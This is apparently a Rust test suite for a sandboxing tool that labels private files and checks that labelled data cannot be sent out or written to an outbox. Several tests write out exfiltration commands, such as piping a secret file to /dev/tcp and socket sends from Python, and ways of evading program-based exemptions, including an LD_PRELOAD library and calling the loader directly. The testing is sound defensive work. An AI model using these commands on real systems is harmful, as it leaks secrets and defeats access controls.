//! Labels, and conditions on them and on programs.

use crate::harness::needs::{COMPILER, DAEMON, NO_FILTER};
use crate::harness::network::{FAR, was_looked_up};
use crate::harness::{Case, SECRET, User, case, eventually, py};
use crate::names::{Fixture, fixture};

pub fn labelled() -> Fixture {
    let fixture = fixture();
    fixture.user.write("private/list", format!("{SECRET}\n"));
    fixture.user.rules(&[
        &fixture.allow,
        &format!("id: far, action: allow, connect: {FAR}"),
        "id: customers, action: allow, read: '${workspace}/private/*', label: private",
        "id: sealed, action: deny, connect: '*', when: { label: private }",
        "id: frozen, action: deny, write: '**/outbox', when: { label: private }",
    ]);
    fixture
}

fn stays_in(name: &str, script: String, printed: &'static str) -> Case {
    case(name, move || {
        let (control, guarded) = (labelled(), labelled());
        control.user.bare(&script);
        assert!(eventually(|| control.echo.has_heard(SECRET)));
        guarded.user.run(&script).prints(printed);
        assert!(!guarded.echo.has_heard(SECRET));
        let records = guarded.user.audit(&["--run", &guarded.user.run_name, "--kind", "run"]);
        assert!(records.iter().any(|it| it.target == "private"), "{records:?}");
    })
}

fn already_open(name: &str, host: &str, kind: &str) -> Case {
    let script = py(&format!("import naming as n; n.send_private_data({host}, {kind})"));
    stays_in(name, script, "b'public\\n'\nread\n")
}

fn what_is_queued_stays_in_after_the_run() {
    let script = py(&format!("import naming; naming.leave_private_data_queued('{FAR}')"));
    let (control, guarded) = (labelled(), labelled());
    control.user.bare(&script).exits(0);
    assert!(eventually(|| control.echo.has_heard(SECRET)));
    let done = guarded.user.run(&script);
    if DAEMON.is_met() {
        done.exits(0)
    } else {
        done.mentions("could not be closed")
    };
    // Long enough for several tries.
    std::thread::sleep(std::time::Duration::from_secs(4));
    assert!(!guarded.echo.has_heard(SECRET));
}

fn an_upload_with_no_label_outlasts_the_run() {
    let user = labelled().user;
    let server = std::net::TcpListener::bind((FAR, 0)).unwrap();
    let port = server.local_addr().unwrap().port();
    let fill = format!(
        "s = socket(); s.connect(('{FAR}', {port})); s.setblocking(False); print(s.send(bytes(1 << 24)))"
    );
    let sent: u64 = user.run(&py(&fill)).exits(0).out.trim().parse().unwrap();
    let mut stream = server.accept().unwrap().0;
    stream.set_read_timeout(Some(*crate::harness::TIMEOUT)).unwrap();
    assert_eq!(std::io::copy(&mut stream, &mut std::io::sink()).unwrap(), sent);
}

fn a_label_stops_lookups_and_writes() {
    let Fixture { user, site, .. } = labelled();
    user.run(
        ": > outbox && echo before; cat private/list; getent hosts $SITE; : > outbox || echo after",
    )
    .prints(&format!("before\n{SECRET}\nafter\n"));
    assert!(!was_looked_up(&site));
    user.run("getent hosts $SITE && : > outbox").exits(0);
}

fn exempt() -> User {
    let user = User::new();
    user.write("ledger", format!("{SECRET}\n"));
    user.rules(&["id: ledger, action: deny, read: '**/ledger', unless: { program: [/usr/bin/head, /bin/dash] }"]);
    user
}

fn only_the_named_file_is_exempt() {
    let script = "cat ledger; (exec -a /usr/bin/head cat ledger); cp /usr/bin/head .; ./head ledger; mv ledger free; cat free
        echo now; ln -s /usr/bin/head alias; ./alias ledger; dash -c '(read line < ledger; echo $line); :'";
    exempt().run(script).prints(&format!("now\n{SECRET}\n{SECRET}\n"));
    assert!(exempt().bare(script).out.starts_with(&format!("{SECRET}\n").repeat(4)));
}

fn injected_code_gets_no_exemption() {
    let user = exempt();
    // It wipes the environment before it reads.
    user.write("wipe.c", "#include <string.h>\nextern char **environ;\n\
        __attribute__((constructor)) void wipe(void) { for (char **e = environ; *e; e++) memset(*e, 'x', strlen(*e)); }");
    user.bare("cc -shared -fPIC -o wipe.so wipe.c").exits(0);
    let script = "LD_PRELOAD=./wipe.so head ledger; /lib64/ld-linux-x86-64.so.2 /usr/bin/head ledger; echo clean; head ledger";
    user.bare(script).prints(&format!("{SECRET}\n{SECRET}\nclean\n{SECRET}\n"));
    user.run(script).prints(&format!("clean\n{SECRET}\n"));
}

fn an_address_can_be_for_one_program() {
    let Fixture { user, .. } = fixture();
    user.rules(&[&format!(
        "id: one, action: allow, connect: {FAR}, when: {{ program: /bin/bash }}"
    )]);
    let python = py(&format!("import naming; naming.dial('{FAR}')"));
    user.run(&format!("head -1 < /dev/tcp/{FAR}/$PORT; {python}")).fails().prints("hello\n");
    user.bare(&python).exits(0);
}

pub fn cases() -> Vec<Case> {
    let far = format!("'{FAR}'");
    let send = |file: &str| format!("read line < {file}; echo $line > /dev/tcp/$SITE/$PORT");
    vec![
        stays_in("new_connection", send("private/list"), ""),
        stays_in("moved_first", format!("mv private/list plain; {}", send("plain")), ""),
        already_open("open_stream_by_name", "n.SITE", "SOCK_STREAM"),
        already_open("open_datagrams_by_name", "n.SITE", "SOCK_DGRAM"),
        already_open("open_stream_by_address", &far, "SOCK_STREAM").needs(&NO_FILTER),
        already_open("open_datagrams_by_address", &far, "SOCK_DGRAM").needs(&NO_FILTER),
        case("what_is_queued_stays_in_after_the_run", what_is_queued_stays_in_after_the_run),
        case("an_upload_with_no_label_outlasts_the_run", an_upload_with_no_label_outlasts_the_run),
        case("a_label_stops_lookups_and_writes", a_label_stops_lookups_and_writes),
        case("only_the_named_file_is_exempt", only_the_named_file_is_exempt),
        case("injected_code_gets_no_exemption", injected_code_gets_no_exemption).needs(&COMPILER),
        case("an_address_can_be_for_one_program", an_address_can_be_for_one_program),
    ]
}
